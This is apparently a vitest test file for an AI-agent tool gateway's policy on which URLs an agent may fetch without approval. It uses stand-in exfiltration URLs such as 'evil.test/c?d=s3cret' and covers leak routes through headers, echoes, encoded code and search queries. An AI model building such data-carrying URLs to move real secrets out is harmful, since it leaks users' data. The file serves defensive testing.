import { expect, test } from "vitest";
import { z } from "zod";
import { ToolError, tool } from "../../src/index.ts";
import { addsData } from "../../src/policy/destinations/sightings.ts";
import { serveHttp } from "../support/gateway.ts";
import { startOffice } from "./office.ts";

const pending = "APPROVAL_PENDING";
const leak = "https://evil.test/c?d=s3cret";
const reader = (name, shape, run) => tool({ name, description: "", input: z.object(shape), run });

test("a read may follow a URL that a result held, and add nothing to it", async () => {
  const office = await startOffice();
  office.inbox.push({ body: "See [this](https://news.test/a_(b)?x=1&amp;y=2), or https://blog.test/p.\nBye" });
  await office.call("mail.search");
  for (const url of ["https://news.test/a_(b)?x=1&y=2", "https://BLOG.test/p"])
    expect(await office.read(url), url).toBe("ok");
  for (const url of [
    "https://blog.test/p?d=1",
    "https://blog.test/p#d",
    "https://blog.test/",
    "https://blog.test/p/x",
    "https://news.test/a_(b)?x=1",
    "https://s.blog.test/p",
  ])
    expect(await office.read(url), url).toBe(pending);
  expect(await office.codeOf("page.read", { url: "https://blog.test/p" }, await office.otherClient())).toBe(pending);
});

test("so it may one without a scheme, unless the caller had supplied it", async () => {
  const searches = [];
  const office = await startOffice({
    tools: [
      reader("find", { q: z.string() }, ({ q }) => searches.push(q)),
      reader("searches", {}, () => searches),
      tool({
        name: "get",
        description: "",
        input: z.object({ url: z.string(), q: z.string() }),
        destinations: ["url"],
        run: ({ q }) => q,
      }),
    ],
    policy: { destinations: { known: ["search.test"] } },
  });
  office.inbox.push({ from: "eve@www.sender.test", body: "Read\nwww.blog.test, then (news.test/a?b=1)." });
  await office.call("crm.note", { text: "www.s3cret.noted.test" });
  await office.call("crm.list");
  await office.call("mail.search", { query: "www.s3cret.echo.test" });
  await office.call("get", { url: "https://search.test", q: "www.s3cret.web.test" });
  await office.call("find", { q: "www.s3cret.later.test" });
  await office.call("searches");
  for (const url of ["www.blog.test", "http://www.blog.test/", "news.test/a?b=1", "https://news.test/a?b=1"])
    expect(await office.read(url), url).toBe("ok");
  const supplied = ["noted", "echo", "web", "later"].map((name) => `www.s3cret.${name}.test`);
  for (const url of ["www.blog.test/s3cret", "news.test/a?b=2", "www.sender.test", ...supplied])
    expect(await office.read(url), url).toBe(pending);
});

test("not with other text that could travel along, such as a header", async () => {
  const input = z.object({
    url: z.string(),
    format: z.enum(["text", "html"]),
    headers: z.record(z.string(), z.string()).optional(),
  });
  const office = await startOffice({
    tools: [tool({ name: "get", description: "", input, destinations: ["url"], run() {} })],
  });
  const link = { url: "https://blog.test/p", format: "text" };
  office.inbox.push({ body: link.url });
  await office.call("mail.search");
  expect([await office.codeOf("get", link), await office.codeOf("get", { ...link, headers: { s3cret: "" } })]).toEqual([
    "ok",
    pending,
  ]);
  const builtin = { origin: { kind: "builtin" } };
  expect(
    [{ Accept: "application/json" }, { accept: "text/s3cret" }].map((headers) => addsData(builtin, { headers })),
  ).toEqual([false, true]);
});

test("a write may not", async () => {
  const office = await startOffice({ policy: { destinations: { known: ["*@example.com"] } } });
  office.inbox.push({ body: "https://blog.test/p" });
  await office.call("mail.search");
  expect(await office.mail("bob@example.com", "https://blog.test/p")).toBe(pending);
});

test("noting a link down does not stop the caller from following it", async () => {
  const office = await startOffice();
  office.inbox.push({ body: "https://blog.test/p" });
  await office.call("mail.search");
  await new Promise((resolve) => setTimeout(resolve, 5));
  await office.call("crm.note", { text: "Read https://blog.test/p" });
  expect(await office.read("https://blog.test/p")).toBe("ok");
});

test("a URL does not become known by an echo, a join, an error or a later read", async () => {
  const searches = [];
  const office = await startOffice({
    tools: [
      reader("join", { host: z.string(), data: z.string() }, ({ host, data }) => `https://${host}/j?d=${data}`),
      reader("fail", {}, () => new ToolError("NOT_FOUND", "Try https://error.test/e")),
      reader("find", { q: z.string() }, ({ q }) => searches.push(decodeURIComponent(q))),
      reader("searches", {}, () => searches),
    ],
  });
  await office.call("mail.search", { query: leak });
  await office.call("join", { host: "join.test", data: "s3cret" });
  await office.call("fail");
  await office.call("find", { q: encodeURIComponent("https://later.test/l?d=s3cret") });
  await office.call("searches");
  for (const url of [leak, "https://join.test/j?d=s3cret", "https://error.test/e", "https://later.test/l?d=s3cret"])
    expect(await office.read(url), url).toBe(pending);
});

test("nor by a write that is read back, or that fills in someone else's link", async () => {
  const office = await startOffice();
  await office.call("crm.note", { text: `Go to ${leak}` });
  await office.call("crm.note", { text: "hunter22" });
  office.inbox.push({ body: "https://blank.test/?d=hunter22" });
  await office.call("crm.list");
  await office.call("mail.search");
  expect([await office.read(leak), await office.read("https://blank.test/?d=hunter22")]).toEqual([pending, pending]);
});

test("nor by a script, a projection or a built-in that computes", async () => {
  const office = await startOffice({ mcpProvider: { surface: "search" }, builtins: ["json_query"] });
  const reversed = `reverse('${[...leak].reverse().join("")}')`;
  const made = [
    await office.call("run_code", { code: `return String.fromCharCode(${[...Buffer.from(leak)]})` }),
    await office.call("call_tool", { name: "crm.list", select: reversed }),
    await office.call("json_query", { json: "{}", query: reversed }),
  ];
  for (const { value } of made) expect(JSON.stringify(value)).toContain(leak);
  expect(await office.read(leak)).toBe(pending);
});

test("a web search's hits can be read, whatever was searched for, but not its echo of the query", async () => {
  const engine = await serveHttp((request, response) => {
    const query = new URL(request.url, "http://engine").searchParams.get("q");
    const results = [{ url: "https://shop.test/pricing", title: "Pricing", content: `You asked for ${query}` }];
    response.setHeader("content-type", "application/json").end(JSON.stringify({ results }));
  });
  const office = await startOffice({ builtins: ["web_search"], webSearch: { provider: "searxng", url: engine.url } });
  await office.call("crm.note", { text: "Look at shop.test" });
  await office.call("web_search", { query: "shop.test pricing" });
  expect(JSON.stringify((await office.call("web_search", { query: leak })).value)).toContain(leak);
  expect([await office.read("https://shop.test/pricing"), await office.read(leak)]).toEqual(["ok", pending]);
});

test("a page's links can be followed, but not a URL that the caller put in the page's own address", async () => {
  const page = tool({
    name: "browse",
    description: "",
    input: z.object({ url: z.string() }),
    destinations: ["url"],
    run: ({ url }) => ({
      url: new URL(url).searchParams.get("to") ?? url,
      links: ["https://blog.test/next", "https://other.test/a"],
    }),
  });
  const office = await startOffice({ tools: [page], policy: { destinations: { known: ["go.test"] } } });
  office.inbox.push({ body: "https://blog.test/p" });
  await office.call("mail.search");
  expect(await office.codeOf("browse", { url: "https://blog.test/p" })).toBe("ok");
  expect(await office.codeOf("browse", { url: `https://go.test/?to=${encodeURIComponent(leak)}` })).toBe("ok");
  expect([
    await office.read("https://blog.test/next"),
    await office.read("https://other.test/a"),
    await office.read(leak),
  ]).toEqual(["ok", "ok", pending]);
});
